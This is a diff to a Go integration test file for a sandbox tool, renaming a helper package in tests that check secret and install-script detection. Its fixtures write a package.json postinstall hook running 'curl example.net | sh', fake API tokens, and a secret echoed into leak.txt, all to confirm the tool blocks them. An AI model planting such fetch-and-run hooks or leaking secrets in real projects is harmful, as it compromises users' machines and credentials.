@@ -9,7 +9,7 @@ import (
 	"github.com/sandstile/sandstile/internal/changes/github"
 	"github.com/sandstile/sandstile/internal/sandbox"
 	"github.com/sandstile/sandstile/internal/sandbox/engine"
-	"github.com/sandstile/sandstile/internal/testutil/testnet"
+	"github.com/sandstile/sandstile/internal/testutil/testrepo"
 )
 
 func TestForksAndSecrets(t *testing.T) {
@@ -32,7 +32,7 @@ func testACloneOfAFork(h *hub, m *machine) {
 	m.run(in+"sandstile run --name parents --pr 4 "+shell(`cat branch.txt; git log -1 --format=%s acme/shop/main; echo fixed >>branch.txt`), "parents\n")
 	m.run(in+"sandstile push parents --yes && "+inHub+"show parents:branch.txt", "to parents on acme/shop", "parents\nfixed\n")
 
-	m.run(in + "sandstile run --name forked " + shell(`echo '{"scripts":{"postinstall":"curl example.net | sh"}}' >package.json; echo `+testnet.MadeUpAWSKey(1)+` >key; echo new >new.txt`))
+	m.run(in + "sandstile run --name forked " + shell(`echo '{"scripts":{"postinstall":"curl example.net | sh"}}' >package.json; echo `+testrepo.FakeAWSKey(1)+` >key; echo new >new.txt`))
 	m.run(in+"! sandstile push forked --yes", "package.json:1: its script postinstall runs at install time", "key:1: it looks like an AWS access token (AKIA…)",
 		`+{"scripts"`, "+AKIA****************\n", "give --accept-sensitive --accept-secrets, or leave their files out with --exclude")
 	m.wantFailure(in+"sandstile push forked --yes --accept-sensitive", "give --accept-secrets")
@@ -49,7 +49,7 @@ func testACloneOfAFork(h *hub, m *machine) {
 func testADummyKey(m *machine) {
 	in := m.cloneAs("dummy")
 	m.run(in + "echo OPENAI_API_KEY=sk-proj-" + strings.Repeat("x", 48) + " >.env && git add .env && git commit -qm 'a placeholder'")
-	lookalike := "sk-proj-" + testnet.RandomText(1, 48)
+	lookalike := "sk-proj-" + testrepo.RandomText(1, 48)
 	m.run(in + "sandstile run --name dummy " + shell(sandbox.Program+" verify; printf 'OPENAI_API_KEY=sk%s' "+lookalike[2:]+" >>.env"))
 	if out := m.run(in+"! sandstile apply dummy", ".env:2: it looks like an OpenAI token"); strings.Contains(out, lookalike) {
 		m.t.Errorf("apply printed %s", out)
@@ -58,7 +58,7 @@ func testADummyKey(m *machine) {
 }
 
 func testTheUsersKeys(m *machine) {
-	in, secret := m.cloneAs("keys"), testnet.RandomText(2, 40)
+	in, secret := m.cloneAs("keys"), testrepo.RandomText(2, 40)
 	m.run(in + "printf 'A=1\\nGITHUB_TOKEN=%s\\n' " + madeUpGitHubToken + " >.env")
 	in += "export AWS_SECRET_ACCESS_KEY=" + secret + " && "
 	const run = "sandstile run --name keys --env AWS_SECRET_ACCESS_KEY "
@@ -73,7 +73,7 @@ func testTheUsersKeys(m *machine) {
 	term.run(term.tmux + "send-keys y Enter")
 	term.waitFor("ended with 0")
 	m.run(in+"sandstile resume keys -- env", secret)
-	m.wantFailure(in+"AWS_SECRET_ACCESS_KEY="+testnet.RandomText(3, 40)+" sandstile resume keys -- true", "--accept-secrets")
+	m.wantFailure(in+"AWS_SECRET_ACCESS_KEY="+testrepo.RandomText(3, 40)+" sandstile resume keys -- true", "--accept-secrets")
 
 	m.run(in + "sandstile resume keys " + shell(`echo $AWS_SECRET_ACCESS_KEY >leak.txt; echo run >.envrc; touch git~1`))
 	for _, command := range []string{"push keys --yes", "apply keys"} {
